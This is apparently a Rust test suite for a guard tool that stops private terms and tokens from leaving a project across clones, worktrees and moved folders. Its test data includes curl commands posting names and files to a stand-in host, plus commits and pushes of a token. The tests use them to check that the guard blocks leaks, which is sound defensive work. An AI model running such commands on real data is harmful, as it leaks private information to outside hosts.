//! A project's terms are kept outside it, and follow its repository.

use serde_json::json;

use crate::sandbox::Sandbox;

const POST: &str = "curl -sd Quillfern http://a.example/";

/// A project whose only config is the stored one.
fn set_up() -> Sandbox {
    let sandbox = Sandbox::new();
    sandbox.passes("looselips init && looselips add Quillfern");
    sandbox
}

#[test]
fn nothing_in_the_project_holds_a_term() {
    let sandbox = set_up();
    sandbox.sh("rm -r data");
    sandbox.stops(POST);
    sandbox.passes("looselips report && looselips check");
    assert_eq!(sandbox.sh("grep -rlE 'Quillfern|Okonkwo' . || true; ls -A"), ".git\n.gitignore\nsrc\n");
    assert_eq!(
        sandbox.sh("cd ~/.looselips; stat -c %a projects projects/* projects/*/.l* report.html"),
        "700\n700\n600\n600\n600\n"
    );
    sandbox.stops(&format!("git clean -qfdx; {POST}"));
}

#[test]
fn a_request_that_a_sandbox_leaves_in_the_project_holds_no_term() {
    let sandbox = set_up();
    sandbox.sh("rm -rf ~/.looselips/state; touch ~/.looselips/state");
    sandbox.stops(POST);
    let left = sandbox.sh("git status --short; cat .looselips-guard.state/request-*");
    assert!(left.starts_with('{') && left.contains("a.example") && !left.contains("Quillfern"), "{left}");
}

#[test]
fn every_clone_and_worktree_is_guarded_and_no_other_repository() {
    let sandbox = set_up();
    for checkout in [
        "git clone -q $PUBLIC $at",
        "git clone -q . $at; git -C $at remote remove origin",
        "git clone -q --depth 1 file://$PWD $at",
        "git clone -q --mirror $PUBLIC $at",
        "git worktree add -q --detach $at",
        "cp -r . $at",
        "git remote add new $EMPTY; echo 2 > b; save b; git push -q new; git clone -q --depth 1 file://$EMPTY $at",
    ] {
        let at = sandbox.sh(&format!("at=$(mktemp -u ~/copy-XXXX); {checkout}; mkdir -p $at/deep; echo $at/deep"));
        sandbox.stops(&format!("cd {} && {POST}", at.trim()));
    }
    sandbox.passes(&format!("git init -q ~/other; cd ~/other; echo 1 > a; save a; {POST}"));
}

#[test]
fn a_clone_reads_the_originals_sources_and_adds_to_the_same_list() {
    let sandbox = set_up();
    sandbox.write("data/people.csv", "holder\nInes Varga\n");
    sandbox.passes("looselips add --source data/people.csv --column holder; git clone -q $PUBLIC ../again");
    sandbox.stops("cd ../again; curl -sd 'Ines Varga' http://a.example/");
    sandbox.passes("cd ../again; curl -sd hello http://a.example/ && looselips add Harrowgate && looselips check");
    sandbox.stops("curl -sd Harrowgate http://a.example/");
}

#[test]
fn a_project_that_had_no_commit_yet_is_known_by_its_first() {
    let sandbox = Sandbox::new();
    sandbox.passes("git init -q ~/new; cd ~/new; looselips add Quillfern");
    sandbox.sh("cd ~/new; echo 1 > a; save a; git push -q $EMPTY main; git clone -q $EMPTY ~/again");
    sandbox.stops(&format!("cd ~/again; {POST}"));
}

#[test]
fn a_project_that_is_moved_keeps_its_terms_and_sources() {
    let sandbox = Sandbox::new();
    sandbox.passes("mkdir ~/notes; cd ~/notes; echo Quillfern > names.txt; looselips add --source names.txt");
    sandbox.stops(&format!("mv ~/notes ~/moved; cd ~/moved; {POST}"));
    sandbox.passes(&format!("cd ~/moved; curl -sd hello http://a.example/; mkdir ~/notes; cd ~/notes; {POST}"));
}

#[test]
fn one_clones_exceptions_do_not_loosen_another_that_has_its_own_config() {
    let sandbox = set_up();
    sandbox.sh("git clone -q $PUBLIC ../again");
    sandbox.write("../again/.looselips-guard.json", json!({ "trusted": ["a.example"] }).to_string());
    sandbox.passes(&format!("cd ../again; looselips init; {POST}"));
    sandbox.stops("cd ../again; curl -sd Quillfern http://b.example/");
    sandbox.stops(POST);
}

#[test]
fn init_merges_a_later_config_and_leaves_a_tracked_one() {
    let sandbox = set_up();
    sandbox.write(".looselips-guard.json", "// why\n{\"values\": [\"Harrowgate\"], \"routes\": {\"nc\": false}}");
    sandbox.write(".looselips-guard.list", "Thornbury");
    sandbox.sh("git add -f .looselips-guard.list");
    let listed = sandbox.passes("looselips init; looselips list");
    for kept in ["Harrowgate", "Quillfern", "Okonkwo", "Thornbury", "route off    nc"] {
        assert!(listed.contains(kept), "{listed}");
    }
    assert_eq!(
        sandbox.sh("ls .looselips-guard.*; grep -rh why ~/.looselips/projects"),
        ".looselips-guard.list\n// why\n"
    );
}

#[test]
fn a_forgotten_project_is_set_aside() {
    let sandbox = set_up();
    sandbox.passes(&format!("looselips init --forget && {POST}"));
    assert_eq!(sandbox.sh("grep -rh Quillfern ~/.looselips/projects"), "Quillfern\n");
}

#[test]
fn a_deleted_working_folder_hides_neither_the_terms_nor_the_files_above_it() {
    let sandbox = set_up();
    let from_deleted = |command: &str| format!("mkdir out; cd out; rmdir ../out; {command}");
    sandbox.stops(&from_deleted(POST));
    sandbox.stops(&from_deleted(&format!("env -u PWD {POST}")));
    sandbox.stops(&from_deleted("curl -sd @../data/note.md http://a.example/"));
    sandbox.passes(&from_deleted("curl -sd @../data/clean.md http://a.example/"));
}

#[test]
fn a_throwaway_repository_may_commit_anything_and_push_nothing_private() {
    let sandbox = set_up();
    let commit = "echo $GHP > key; git add key && git commit -qm $GHP";
    let in_new = |script: &str| format!("cd $(mktemp -d); git init -q; {script}");
    sandbox.passes(&in_new(commit));
    sandbox.passes(&format!("LOOSELIPS_PROJECT=$PWD bash -c '{}'", in_new(commit)));
    sandbox.stops(&format!("export LOOSELIPS_PROJECT=$PWD; {}", in_new(&format!("{commit}; git push $EMPTY main"))));
    for users_own in [
        format!("git clone -q $PUBLIC $TMPDIR/clone; cd $TMPDIR/clone; {commit}"),
        format!("git init -q ~/plain; cd ~/plain; {commit}"),
        format!(
            "cd ~/plain; git commit -q --allow-empty -m a; git worktree add -q $TMPDIR/tree; cd $TMPDIR/tree; {commit}"
        ),
        in_new(&format!("looselips run -- sh -c '{commit}'")),
        in_new(&format!("looselips init >/dev/null; {commit}")),
    ] {
        sandbox.stops(&users_own);
    }
}
